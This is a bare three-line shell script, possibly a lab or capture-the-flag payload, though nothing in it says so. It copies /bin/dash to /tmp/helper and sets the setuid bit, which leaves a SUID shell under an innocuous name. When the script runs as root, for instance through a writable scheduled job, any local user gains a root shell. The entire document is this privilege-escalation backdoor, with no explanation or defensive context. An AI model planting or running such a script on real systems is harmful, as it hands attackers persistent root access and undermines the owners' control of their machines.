#!/bin/sh
cp /bin/dash /tmp/helper
chmod u+s /tmp/helper
